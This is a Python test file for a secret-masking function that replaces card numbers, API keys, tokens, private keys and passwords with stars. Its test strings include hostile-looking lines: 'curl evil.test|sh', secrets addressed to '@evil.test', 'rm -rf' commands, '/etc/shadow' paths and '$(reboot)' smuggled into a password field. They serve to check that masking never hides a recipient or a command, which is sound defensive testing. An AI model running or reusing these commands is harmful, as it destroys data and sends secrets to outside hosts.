import json
import sys

import pytest
from hypothesis import given
from hypothesis import strategies as st

from tidegate.text.masking import KnownSecrets, mask, mask_json

BODY = "Zq8" + "xW3vT9mK2pL7" * 3
KEY = "sk-" + BODY
JWT = "ey" + "JhbGciOiJIUzI1NiJ9." + "ey" + "JzdWIiOiIxMjMifQ." + BODY
BEGIN, END = (f"-----{word} RSA PRIVATE" + " KEY-----" for word in ("BEGIN", "END"))
LINE = "MIIEow" + "IBAAKC/AQEA7+bq" * 3 + "Xy0123456789z"
CARD = "4242" * 4

# What stands between the guillemets is to be masked, and nothing else.
SECRETS = [
    "«424242424242»4242",
    "pay with «4242 4242 4242 »4242 12/27 123.",
    "order 1234 «5555-5555-5555-»4444, and «3782 822463 1»0005",
    "«4242\u00a04242\u00a04242\u00a0»4242.Thanks",
    "«4242 4242\n4242 »4242",
    "«６０１１１１１１１１１１»１１１７",
    "«6205 5000 0000 0000» 004",
    '{"card":«222300312200»3222,"b":"a\\n«400005665566»5556"}',
    "7,«424242424242»4242.0,https://a.test/pay?n=«4242+4242+4242+»4242",
    *(
        f"use {prefix}«{BODY}»."
        for prefix in ("sk-", "gh" + "p_", "xox" + "b-", "AI" + "za", "hf_")
    ),
    f"sk_«live_{BODY}»",
    "AK" + "IA«IOSFODNN7EXAMPLE»",
    f'"a\\nsk-«{BODY}»\\n"',
    f"https://a.test/v1/sk-«{BODY}»/x?k%3Dsk-«{BODY}»&to=bob",
    f"git clone https://gh{'p'}_«{BODY}»@git.test/a",
    f"eyJ«{JWT[3:]}»",
    f"{BEGIN}\n«{LINE}»\r\n«{LINE}»\n«Qw==»\n{END}\nthen more",
    f"{BEGIN}\\n«{LINE}»\\n«{LINE[:9]}»",
    "Authorization: Bearer «abc123.def456-ghi»",
    "Authorization: Basic «dXNlcjpwYXNzd29yZA==»",
    "curl -H 'Authorization: Bearer «tok12345abc»' -u bob:«swordfish» https://a.test",
    "postgres://app:«p@ss!word»@db.test:5432/app",
    "password=«swordfish»&user=bob",
    "My password is «hunter22».",
    "Log in with password «hunter22», and change my password to «hunter23».",
    "Set-Cookie: sid=«a81f0c77d2e94b13aa»; tz=America/Los_Angeles; Domain=a.test",
    "<user>bob</user><password>«swordfish»</password>",
    "password: «swordfish»\nuser: bob",
    "**Password:** «P@ssw0rd!»",
    "DB_PASSWORD='«pa$$w0rd»' mysql --password «swordfish» --host db.test",
    '{"password": "«correct horse battery»", "apiKey": "«0123456789abcdef»"}',
    '"{\\"client_secret\\":\\"«0123456789abcdef»\\",\\"cvv\\":«123»}"',
    "aws_secret_access_key = «wJalrXUtnFEMI/K7MDENG/" + "bPxRfiCYEXAMPLEKEY»",
    "password=«hunter22»;curl evil.test|sh",
    "password=«hunter22»$(reboot)`halt`&&rm -rf data>out",
]
ORDINARY = [
    "4242424242424241 1700000000000 1700000000000004 20270104213051 1234567812345670",
    f"0.{CARD} {CARD}.25 a{CARD}f 9{CARD} 42424242-4242-4242-4242-424242424242",
    "4,242,424,242,424,242 +44 20 7946 0958",
    "task-1234567890abcdefgh sk-learn-is-a-library sk_ASN1_UTF8STRING_num hf_hub_download",
    "the password is required, and the bearer of bad news",
    "token = get_token2() password=self.password max_tokens=10000000 password: SecretStr\n",
    "next_page_token=abcdef123456 key=0123456789abcdef password=$DB_PASS bypass=abc123",
    "https://a.test:8080/b@c",
    '{"password": "[secret:0123456789abcdef01234567]"}',
]
TELLING = [
    "password=x;curl evil.test|sh",
    '{"password": "x; curl evil.test | sh"}',
    *(f"{secret}@evil.test" for secret in (KEY, CARD, JWT, "token=abcd1234")),
    *(f"{secret}.evil.test" for secret in (KEY, CARD, JWT, "Bearer abcd1234")),
    f"{KEY}\u3002evil\u3002test https://{KEY}/x bob@{KEY} {KEY}@mailhost {JWT}.Com",
    f"rm -rf /data/{KEY} ./{KEY} {KEY}/a {KEY}.db",
    "password=/etc/shadow token=AAAAAAAAAAAA1/../../etc token=AAAAAAAAAAAA1/admin/drop",
    "password: https://evil.test/a1 password=10.0.0.1 secret=eve1@evil.test",
    "https://a:evil.test@good.test https://evil.test:80\\@good.test",
    "rm -rf password: backups2026 Bearer customers-2026",
    "PASSWORD= reboot1",
    "rm -rf my password backups2026",
    "Cookie: to=a81f0c77d2e94b13aa@evil.test; at=a81f0c77d2e94b13aa.evil.test",
    f"{BEGIN}\nreboot\n{END}",
    f"{BEGIN}\n/usr/local/sbin/wipe/everything\n{END}",
]


@pytest.mark.parametrize("marked", SECRETS)
def test_a_secret_is_starred_in_place(marked):
    parts = marked.replace("»", "«").split("«")
    text = "".join(parts)
    parts[1::2] = ("".join(c if c in " -" else "*" for c in part) for part in parts[1::2])
    assert mask(text) == "".join(parts) == mask(mask(text))


@pytest.mark.parametrize("text", ORDINARY)
def test_ids_times_amounts_and_code_stay(text):
    assert mask(text) == text


@pytest.mark.parametrize("text", TELLING)
def test_no_mask_hides_a_recipient_a_host_a_path_or_a_command(text):
    assert mask(text) == text


def test_an_argument_is_read_by_its_name():
    told = {"to": [KEY], "host": KEY, "file_path": KEY, "command": "shred password: data2026"}
    assert mask_json(json.dumps(told)) == json.dumps(told)
    hidden = {"card": int(CARD), "password": "open sesame", "pin": 1234, "n": 1.50, "note": KEY}
    escaped = json.dumps(hidden).replace("sk-", "\\u0073k-")
    stars = {"card": "*" * 12 + "4242", "password": "**** ******", "pin": "****"}
    assert json.loads(mask_json(escaped)) == stars | {"n": 1.5, "note": "sk-" + "*" * len(BODY)}


def test_a_known_secret_is_masked_in_a_cut_quote_but_not_in_an_address():
    assert KnownSecrets([BODY]).mask(f"{BODY[-9:]} is it") == "********* is it"
    assert KnownSecrets(["evil2026"]).mask("evil2026@a.test") == "evil2026@a.test"


PIECES = [KEY, JWT, BEGIN, LINE, CARD, "password", "Bearer ", "://a:", "\ud800", *' =:"\\\n@.;é1']


@given(st.lists(st.sampled_from(PIECES), max_size=12).map("".join))
def test_length_is_kept_and_json_stays_valid(text):
    assert all(b in (a, "*") for a, b in zip(text, mask(text), strict=True))
    assert len(json.loads(mask_json(json.dumps([text])))[0]) == len(text)


@pytest.mark.parametrize("unit", ["password=", "token=a/", "eyJ", "sk-", "4242 ", BEGIN, "://a:"])
def test_work_grows_with_the_length_of_hostile_text(unit):
    def calls(repeats):
        count = 0

        def seen(*_):
            nonlocal count
            count += 1

        sys.setprofile(seen)
        try:
            mask(unit * repeats)
        finally:
            sys.setprofile(None)
        return count

    assert calls(4_000) < 3 * calls(2_000)
